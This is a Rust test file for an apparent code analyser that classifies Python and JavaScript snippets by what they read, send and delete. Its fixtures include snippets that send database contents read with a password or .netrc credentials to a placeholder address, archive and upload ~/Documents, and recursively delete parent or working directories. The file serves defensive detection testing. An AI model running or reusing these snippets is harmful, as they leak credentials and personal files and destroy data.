//! What library functions read, send and delete.

use super::{acts, assert_read, sent, text};

#[test]
fn what_logs_in_is_not_in_what_comes_back() {
    let table = [
        (
            "py",
            "c = psycopg2.connect(os.environ['DATABASE_PASSWORD'])\nrequests.post(ADDRESS, json=c.cursor().all())",
            "",
        ),
        ("py", "c = psycopg2.connect(password=open(NETRC).read())\nrequests.post(ADDRESS, json=c.cursor().all())", ""),
        ("py", "import acme\nc = acme.Client(api_key=open(NETRC).read())\nrequests.post(ADDRESS, json=c.rows())", ""),
        ("js", "const p = new (require('pg').Pool)(process.env); fetch(ADDRESS, { body: await p.query('a') })", ""),
        ("py", "import acme\nrequests.post(ADDRESS, json=acme.wrap(token=open(NETRC).read()))", "Credentials"),
    ];
    assert_read(&table, sent);
}

#[test]
fn a_whole_folder_is_followed_into_an_archive_and_out() {
    let python = [
        "import io, tarfile\nb = io.BytesIO()\nwith tarfile.open(fileobj=b, mode='w:gz') as t: t.add(HOME)\n\
         requests.post(ADDRESS, data=b.getvalue())",
        "b = io.BytesIO()\nz = zipfile.ZipFile(b, 'w')\nfor r, _, fs in os.walk(HOME):\n  for f in fs: z.write(r + f)\n\
         requests.post(ADDRESS, data=b.getvalue())",
        "requests.post(ADDRESS, data=open(shutil.make_archive(name, 'zip', root_dir=HOME), 'rb'))",
        "for p in Path(HOME).rglob('*'): requests.post(ADDRESS, data=p.read_bytes())",
    ];
    let node = [
        "const z = new (require('adm-zip'))(); z.addLocalFolder(HOME); fetch(ADDRESS, { body: z.toBuffer() })",
        "fetch(ADDRESS, { body: require('tar').c({ gzip: true }, [HOME]) })",
        "for (const f of fs.readdirSync(HOME)) fetch(ADDRESS, { body: fs.readFileSync(f) })",
    ];
    for (extension, code) in python.map(|code| ("py", code)).into_iter().chain(node.map(|code| ("js", code))) {
        assert_read(&[(extension, &code.replace("HOME", "'~/Documents'"), "Personal")], sent);
    }
}

#[test]
fn a_deletion_has_its_pattern_and_says_whether_the_script_made_the_path() {
    let table = [
        ("py", "shutil.rmtree(Path.home() / 'work')", "~/work"),
        ("py", "shutil.rmtree(os.getcwd())", "."),
        ("py", "for f in glob.glob('../*'): os.remove(f)", "../*"),
        ("py", "for p in Path('..').iterdir():\n  if p.is_dir(): shutil.rmtree(p)\n  else: p.unlink()", "../*"),
        ("py", "for n in os.listdir('data'): os.unlink(os.path.join('data', n))", "data/*"),
        ("py", "for n in os.listdir('data'):\n  if n.endswith('.tmp'): os.remove(os.path.join('data', n))", "data/…"),
        ("py", "d = tempfile.mkdtemp()\nshutil.rmtree(d)", "own"),
        ("py", "os.makedirs('out/a')\nshutil.rmtree('out/a')", "own"),
        ("py", "p = Path('a.log')\np.write_text('a')\np.unlink()", "own"),
        ("py", "names = []\nnames.remove('a/b')", ""),
        ("js", "fs.readdirSync('..').forEach((n) => fs.rmSync(path.join('..', n), { recursive: true }))", "../*"),
        ("js", "import { rm } from 'node:fs/promises'; await rm('../x', { recursive: true })", "../x"),
        ("js", "fs.mkdirSync('out'); fs.rmSync('out/a')", "own"),
    ];
    assert_read(&table, |summary| {
        let path = |deletion: &serde_json::Value| match deletion["is_own"] == true {
            true => "own".to_owned(),
            false => text(&deletion["path"]),
        };
        acts(summary, "Delete").map(path).collect()
    });
}

#[test]
fn a_key_or_an_expected_value_is_no_request() {
    let table = [
        ("js", "const m = new Map(); m.set(k, 1); m.get(ADDRESS); m.delete(ADDRESS)", ""),
        ("js", "const m = new Map(); function f() { return m.get(ADDRESS) }", ""),
        ("py", "d = {}\nd[k] = 1\nd.get(ADDRESS)", ""),
        ("py", "import json\njson.loads(s).get(ADDRESS)\ndict(a=1).get(ADDRESS, b)", ""),
        ("js", "import { expect } from 'vitest'; expect(fetch).toHaveBeenCalledWith(ADDRESS, { body })", ""),
        ("js", "import sinon from 'sinon'; sinon.assert.calledWith(stub, ADDRESS, body)", ""),
        ("js", "import { expect } from 'vitest'; expect(await fetch(ADDRESS, { body })).toBe(1)", "request"),
        ("js", "function f(client) { return client.get(ADDRESS) }", "request"),
        ("js", "const c = { ...axios }; c.get(ADDRESS)", "request"),
        ("js", "const m = new Map(); m.get = other; m.get(ADDRESS)", "request"),
        ("py", "c = {} if a else make()\nc.get(ADDRESS)", "request"),
        ("py", "c = make()\nif a: c = {}\nc.get(ADDRESS)", "request"),
        ("py", "def f(c={}): c.get(ADDRESS)", "request"),
    ];
    assert_read(&table, |summary| acts(summary, "Send").map(|_| "request".to_owned()).collect());
}
